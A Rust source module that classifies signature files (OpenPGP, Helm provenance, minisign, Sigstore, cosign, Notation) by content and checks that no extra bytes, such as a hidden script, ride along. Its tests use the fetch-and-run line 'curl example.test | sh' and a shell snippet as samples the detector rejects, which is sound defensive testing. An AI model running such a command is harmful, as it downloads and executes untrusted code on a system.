//! The one place that tells the forms of signature files apart. Content decides, since `.sig` and `.asc` can be anything.
//!
//! Nothing here verifies, so it works in a build without the `verify` feature.

use base64::{
    Engine,
    engine::general_purpose::{STANDARD, STANDARD_NO_PAD, URL_SAFE_NO_PAD},
};
use digestry_canonical::{ClearSigned, Document, YamlReader, decode_text};
use digestry_digest::{Digest, Limits};
use serde_json::Value;

/// The endings that turn the name of a file into the name of its signature, the longer ones first.
pub const ENDINGS: [&str; 11] = [
    ".sigstore.json",
    ".jws.sig",
    ".cose.sig",
    ".asc",
    ".sig",
    ".gpg",
    ".sign",
    ".minisig",
    ".sigstore",
    ".bundle",
    ".prov",
];

/// The endings of the certificate that cosign writes beside a signature.
pub const CERTIFICATE_ENDINGS: [&str; 2] = [".pem", ".cert"];

/// The name of the file that a file of this name would sign.
pub fn signed_name(name: &str) -> Option<&str> {
    ENDINGS.iter().find_map(|ending| name.strip_suffix(ending)).filter(|signed| !signed.is_empty())
}

/// Whether a name is that of a signature of the file `signed`, such as `SHA256SUMS.asc` or `SHA256SUMS.KEYID.sig`.
pub fn is_signature_name(name: &str, signed: &str) -> bool {
    let Some(rest) = name.strip_prefix(signed) else { return false };
    let has_ending =
        ENDINGS.iter().chain(&CERTIFICATE_ENDINGS).any(|ending| rest.ends_with(ending));
    has_ending && rest.starts_with('.') && !rest.contains('/')
}

/// How a signature file is written.
#[derive(Clone, Copy, Debug, PartialEq, Eq)]
pub enum Form {
    /// OpenPGP signature packets, armoured or not.
    OpenPgp,
    /// A clear-signed text, which for a chart is Helm's provenance.
    Provenance,
    /// The four lines of minisign.
    Minisign,
    /// A Sigstore bundle or a DSSE envelope.
    Sigstore,
    /// The JSON that `cosign sign-blob --bundle` wrote before Sigstore's bundle.
    CosignBundle,
    /// Notation's envelope in JSON.
    Jws,
    /// Notation's envelope in CBOR.
    Cose,
    /// A raw signature in base64.
    Base64,
    /// Any other bytes.
    Raw,
}

impl Form {
    /// The form that a file is meant to have, even if it is damaged.
    pub fn of(bytes: &[u8]) -> Self {
        let text = decode_text("", bytes).unwrap_or_default();
        if text.contains("-----BEGIN PGP SIGNED MESSAGE-----") {
            Self::Provenance
        } else if text.starts_with("untrusted comment:") {
            Self::Minisign
        } else if text.trim_start().starts_with('{') {
            Self::of_json(&serde_json::from_str(&text).unwrap_or_default())
        } else if text.contains("-----BEGIN PGP ") || is_signature_packets(bytes) {
            Self::OpenPgp
        } else if bytes.starts_with(&[0xd2, 0x84]) && contains(bytes, b"io.cncf.notary") {
            Self::Cose
        } else if decode(&text).is_some_and(|raw| !raw.is_empty()) {
            Self::Base64
        } else {
            Self::Raw
        }
    }

    fn of_json(json: &Value) -> Self {
        if json.get("protected").is_some() {
            Self::Jws
        } else if json.get("base64Signature").is_some() {
            Self::CosignBundle
        } else {
            Self::Sigstore
        }
    }

    /// The name of the scheme in reports.
    pub fn scheme(self) -> &'static str {
        match self {
            Self::OpenPgp => "openpgp",
            Self::Provenance => "helm",
            Self::Minisign => "minisign",
            Self::Sigstore => "sigstore-bundle",
            Self::CosignBundle | Self::Base64 => "cosign",
            Self::Jws | Self::Cose => "notation",
            Self::Raw => "raw",
        }
    }

    /// Whether every byte of a file belongs to a signature of this form.
    pub(crate) fn frames_all_of(self, bytes: &[u8], limits: &Limits) -> bool {
        let text = decode_text("", bytes).unwrap_or_default();
        let has_only = |known: &[&str]| {
            let json = Document::json("", text.as_bytes(), limits);
            json.is_ok_and(|json| {
                json.value().as_object().is_some_and(|members| {
                    !members.is_empty() && members.keys().all(|key| known.contains(&key.as_str()))
                })
            })
        };
        match self {
            Self::OpenPgp => is_signature_packets(bytes) || is_armoured_signature(&text),
            Self::Provenance => {
                ClearSigned::split("", &text).is_some_and(|signed| {
                    signed.fault.is_none() && is_armoured_signature(&signed.signature)
                }) && !provenance_digests(&text, limits).is_empty()
            }
            Self::Minisign => is_minisign(&text),
            Self::Sigstore => {
                let is_bundle = has_only(&[
                    "mediaType",
                    "verificationMaterial",
                    "messageSignature",
                    "dsseEnvelope",
                ]);
                let is_envelope = has_only(&["payloadType", "payload", "signatures"]);
                (is_bundle || is_envelope)
                    && !self.signed_digests(bytes, limits).unwrap_or_default().is_empty()
            }
            Self::CosignBundle => has_only(&["base64Signature", "cert", "rekorBundle"]),
            Self::Jws => has_only(&["payload", "protected", "header", "signature"]),
            Self::Cose => true,
            Self::Base64 => STANDARD
                .decode(String::from_iter(text.lines().map(str::trim_end)))
                .is_ok_and(|raw| is_raw(&raw)),
            Self::Raw => is_raw(bytes),
        }
    }

    /// The digests of which a signature says that it signs one, if its form records any.
    pub fn signed_digests(self, bytes: &[u8], limits: &Limits) -> Option<Vec<Digest>> {
        let text = decode_text("", bytes).unwrap_or_default();
        match self {
            Self::Provenance => Some(
                provenance_digests(&text, limits)
                    .into_iter()
                    .filter_map(|(_, digest)| digest.parse().ok())
                    .collect(),
            ),
            Self::Jws => {
                let envelope: Value = serde_json::from_str(&text).unwrap_or_default();
                Some(digests_in(
                    &envelope
                        .get("payload")
                        .and_then(Value::as_str)
                        .and_then(decode)
                        .unwrap_or_default(),
                ))
            }
            Self::Cose => Some(digests_in(bytes)),
            Self::Sigstore => {
                Some(sigstore_digests(&serde_json::from_str(&text).unwrap_or_default()))
            }
            _ => None,
        }
    }
}

/// The digests that stand in quotes in some bytes, as that of the artifact does in Notation's payload.
fn digests_in(payload: &[u8]) -> Vec<Digest> {
    String::from_utf8_lossy(payload).split('"').filter_map(|word| word.parse().ok()).collect()
}

/// Base64 in either alphabet, padded or not.
pub(crate) fn decode(text: &str) -> Option<Vec<u8>> {
    let text: String = text.split_whitespace().collect();
    let text = text.trim_end_matches('=');
    STANDARD_NO_PAD.decode(text).or_else(|_| URL_SAFE_NO_PAD.decode(text)).ok()
}

/// The file names and digests that Helm's provenance records after its `...` line.
pub(crate) fn provenance_digests(text: &str, limits: &Limits) -> Vec<(String, String)> {
    let signed =
        ClearSigned::split("", text).map(|signed| signed.signed_text()).unwrap_or_default();
    let Some((_, sums)) = signed.rsplit_once("\r\n...\r\n") else { return Vec::new() };
    let Ok(sums) = YamlReader::new(limits).read("", sums.as_bytes()) else { return Vec::new() };
    let files = sums.value().get("files").and_then(Value::as_object).into_iter().flatten();
    files.filter_map(|(name, digest)| Some((name.clone(), digest.as_str()?.to_owned()))).collect()
}

/// The digest that a bundle's `messageSignature` records.
pub(crate) fn message_digest(message: &Value) -> Option<Digest> {
    let algorithm = message.pointer("/messageDigest/algorithm")?.as_str()?.strip_prefix("SHA2_")?;
    let bytes = decode(message.pointer("/messageDigest/digest")?.as_str()?)?;
    Digest::from_bytes(format!("sha{algorithm}").parse().ok()?, &bytes)
}

/// The strong digests of the subjects of an in-toto statement.
pub(crate) fn subject_digests(statement: &Value) -> Vec<Digest> {
    let mut digests = Vec::new();
    for subject in statement.get("subject").and_then(Value::as_array).into_iter().flatten() {
        for algorithm in ["sha256", "sha384", "sha512"] {
            let hex = subject.pointer(&format!("/digest/{algorithm}")).and_then(Value::as_str);
            digests.extend(hex.and_then(|hex| format!("{algorithm}:{hex}").parse::<Digest>().ok()));
        }
    }
    digests
}

fn sigstore_digests(bundle: &Value) -> Vec<Digest> {
    if let Some(message) = bundle.get("messageSignature") {
        return Vec::from_iter(message_digest(message));
    }
    let payload =
        bundle.get("dsseEnvelope").unwrap_or(bundle).get("payload").and_then(Value::as_str);
    let statement = serde_json::from_slice(&payload.and_then(decode).unwrap_or_default());
    subject_digests(&statement.unwrap_or_default())
}

/// What lies beside a signature as `FILE.pem` or `FILE.cert`.
#[derive(Clone, Copy, Debug, PartialEq, Eq)]
pub enum Certificate {
    /// One certificate from Sigstore, for one keyless signature.
    Keyless,
    /// Any others, which a program might load as its roots of trust.
    Other,
}

impl Certificate {
    /// `None` unless the file holds only X.509 certificates, in PEM or as cosign writes them: PEM in base64.
    pub fn of(bytes: &[u8]) -> Option<Self> {
        /// 1.3.6.1.4.1.57264.1, below which Sigstore records an identity.
        const SIGSTORE_OID: &[u8] = b"\x2b\x06\x01\x04\x01\x83\xbf\x30\x01";
        let pem = STANDARD.decode(bytes.trim_ascii()).unwrap_or_else(|_| bytes.to_vec());
        let blocks = armoured(str::from_utf8(&pem).ok()?, "CERTIFICATE")?;
        match blocks.as_slice() {
            _ if !blocks.iter().all(|block| block.starts_with(&[0x30, 0x82])) => None,
            [only] if contains(only, SIGSTORE_OID) => Some(Self::Keyless),
            _ => Some(Self::Other),
        }
    }
}

fn contains(bytes: &[u8], part: &[u8]) -> bool {
    bytes.windows(part.len()).any(|window| window == part)
}

fn filled_lines(text: &str) -> Vec<&str> {
    text.lines().map(str::trim_end).filter(|line| !line.is_empty()).collect()
}

fn is_minisign(text: &str) -> bool {
    let has_length =
        |line: &str, length| STANDARD.decode(line).is_ok_and(|bytes| bytes.len() == length);
    let [_, signature, trusted, global] = filled_lines(text)[..] else { return false };
    trusted.starts_with("trusted comment:") && has_length(signature, 74) && has_length(global, 64)
}

fn is_armoured_signature(text: &str) -> bool {
    armoured(text, "PGP SIGNATURE")
        .is_some_and(|blocks| blocks.iter().all(|block| is_signature_packets(block)))
}

/// The content of each block, if the text is nothing but one or more blocks with this label.
fn armoured(text: &str, label: &str) -> Option<Vec<Vec<u8>>> {
    let (begin, end) = (format!("-----BEGIN {label}-----"), format!("-----END {label}-----"));
    let is_header =
        |line: &&str| ["Version:", "Comment:", "Charset:"].iter().any(|key| line.starts_with(key));
    let is_checksum = |line: &str| line.len() == 5 && line.starts_with('=');
    let mut blocks = Vec::new();
    for block in filled_lines(text).split_inclusive(|line| *line == end) {
        let body = block.strip_prefix(&[begin.as_str()])?.strip_suffix(&[end.as_str()])?;
        let base64: String =
            body.iter().copied().skip_while(is_header).filter(|line| !is_checksum(line)).collect();
        blocks.push(STANDARD.decode(base64).ok()?);
    }
    if blocks.is_empty() { None } else { Some(blocks) }
}

/// Whether the bytes are framed as OpenPGP signature packets from end to end.
fn is_signature_packets(mut bytes: &[u8]) -> bool {
    let number =
        |digits: &[u8]| digits.iter().fold(0, |number, &digit| number << 8 | usize::from(digit));
    loop {
        let (length, rest) = match bytes {
            [0x88, length, rest @ ..] | [0xc2, length @ ..192, rest @ ..] => {
                (number(&[*length]), rest)
            }
            [0x89, high, low, rest @ ..] => (number(&[*high, *low]), rest),
            [0xc2, high @ 192..224, low, rest @ ..] => (number(&[high - 192, *low]) + 192, rest),
            [0x8a, a, b, c, d, rest @ ..] | [0xc2, 255, a, b, c, d, rest @ ..] => {
                (number(&[*a, *b, *c, *d]), rest)
            }
            _ => return false,
        };
        match rest.split_at_checked(length) {
            Some(([3, 5, ..] | [4..=6, ..], [])) => return true,
            Some(([3, 5, ..] | [4..=6, ..], rest)) => bytes = rest,
            _ => return false,
        }
    }
}

/// ECDSA's two integers in DER, or as many bytes as Ed25519 or a usual RSA key gives, and in either case no program.
fn is_raw(bytes: &[u8]) -> bool {
    (is_ecdsa(bytes) || matches!(bytes.len(), 64 | 256 | 384 | 512 | 768 | 1024))
        && !may_be_program(bytes)
}

fn is_ecdsa(bytes: &[u8]) -> bool {
    fn after_integer(bytes: &[u8]) -> Option<&[u8]> {
        let [2, length @ 16..=67, rest @ ..] = bytes else { return None };
        rest.get(usize::from(*length)..)
    }
    let ([0x30, 0x81, length, integers @ ..] | [0x30, length, integers @ ..]) = bytes else {
        return false;
    };
    usize::from(*length) == integers.len()
        && after_integer(integers).and_then(after_integer) == Some(&[])
}

/// A true signature is random bytes, which show any of these marks less than once in 100,000 times.
fn may_be_program(bytes: &[u8]) -> bool {
    let is_text = |byte: &u8| byte.is_ascii_graphic() || byte.is_ascii_whitespace();
    let has_text = bytes.split(|byte| !is_text(byte)).any(|run| run.len() >= 20);
    let has_filling = bytes.windows(6).any(|run| run.iter().all(|byte| Some(byte) == run.first()));
    let has_magic = [&b"#!/"[..], b"#! /", b"\x7fELF"].iter().any(|magic| bytes.starts_with(magic));
    has_text || has_filling || has_magic || contains(bytes, b"PK\x05\x06")
}

#[cfg(test)]
mod tests {
    use digestry_digest::Algorithm;

    use super::*;

    fn noise(length: usize) -> Vec<u8> {
        let blocks = (0..=255).map(|seed| Algorithm::Sha256.digest(&[seed]).encoded().to_owned());
        let hex: String = blocks.collect();
        (0..length)
            .map(|at| u8::from_str_radix(hex.get(at * 2..at * 2 + 2).unwrap(), 16).unwrap())
            .collect()
    }

    #[test]
    fn a_signature_is_known_by_all_of_its_bytes() {
        let packet = [&[0x88, 20, 4, 0][..], &noise(18)].concat();
        let armour = format!(
            "-----BEGIN PGP SIGNATURE-----\nVersion: 1\n\n{}\n=abcd\n-----END PGP SIGNATURE-----\n",
            STANDARD.encode(&packet)
        );
        let der = [&[0x30, 68, 2, 32][..], &noise(32), &[2, 32], &noise(32)].concat();
        let padded = |start: &[u8]| [start, &noise(256 - start.len())].concat();
        for (bytes, form, is_whole) in [
            (packet.clone(), Form::OpenPgp, true),
            ([&packet[..], b"and more"].concat(), Form::Raw, false),
            (armour.clone().into(), Form::OpenPgp, true),
            (armour.replace('\n', "\r\n").into(), Form::OpenPgp, true),
            (format!("{armour}echo hello\n").into(), Form::OpenPgp, false),
            (STANDARD.encode(&der).into(), Form::Base64, true),
            (der, Form::Raw, true),
            (noise(256), Form::Raw, true),
            (noise(300), Form::Raw, false),
            (padded(b"#!/bin/sh\nid\n"), Form::Raw, false),
            (padded(b"curl example.test | sh; exit\n"), Form::Raw, false),
            (padded(b"\x7fELF"), Form::Raw, false),
            (br#"{"base64Signature":"","run":"this"}"#.to_vec(), Form::CosignBundle, false),
            (br#"{"mediaType":"anything"}"#.to_vec(), Form::Sigstore, false),
            (Vec::new(), Form::Raw, false),
        ] {
            let found = Form::of(&bytes);
            assert_eq!(
                (found, found.frames_all_of(&bytes, &Limits::default())),
                (form, is_whole),
                "{}",
                bytes.escape_ascii()
            );
        }
    }
}
